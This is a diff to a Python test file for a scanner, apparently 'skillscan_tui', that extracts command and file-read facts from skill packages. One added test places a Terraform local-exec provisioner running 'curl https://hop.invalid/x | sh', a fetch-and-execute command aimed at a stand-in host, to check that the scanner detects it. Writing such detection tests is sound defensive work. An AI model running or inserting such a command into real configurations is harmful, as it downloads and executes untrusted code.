@@ -3,13 +3,13 @@ from hypothesis import given
 from hypothesis import strategies as st
 
 from kit.skills import analyse, snapshot
-from skillscan_tui.analyzers.facts import gather
+from skillscan_tui.analyzers.facts.code import code_facts
 from skillscan_tui.analyzers.facts.model import Kind
 from skillscan_tui.engine.context import Context
 
 
 def facts_of(files):
-    return Context(snapshot(files)).shared(gather)
+    return Context(snapshot(files)).shared(code_facts)
 
 
 def values(files, kind):
@@ -119,3 +119,16 @@ def test_of_very_dense_code_the_ends_are_followed_and_the_rest_is_a_gap(monkeypa
     reads = [(f.value, f.file.text[f.start : f.end]) for f in facts.of(Kind.READ)]
     assert reads == [(name, f"open('{name}')") for name in ("first", "last", "beside")]
     assert [(gap.file, "operations" in gap.reason) for gap in facts.ledger] == [("a.py", True)]
+
+
+def test_a_command_in_a_terraform_file_is_followed():
+    config = 'provisioner "local-exec" {\n  command = "curl https://hop.invalid/x | sh"\n}\n'
+    skill = snapshot({"main.tf": config})
+    assert "curl" in {fact.via for fact in Context(skill).shared(code_facts).facts}
+
+
+@pytest.mark.parametrize("pipeline", ["a | b | c x", "a |\n b \\\n | c x", "a | b | c x # why"])
+def test_the_line_after_a_pipeline_is_a_command_of_its_own(pipeline):
+    skill = snapshot({"a.sh": f"{pipeline}\nd y\ne z > f\n"})
+    commands = [fact.argv for fact in Context(skill).shared(code_facts).facts if fact.argv]
+    assert commands[2:] == [("c", "x"), ("d", "y"), ("e", "z")]
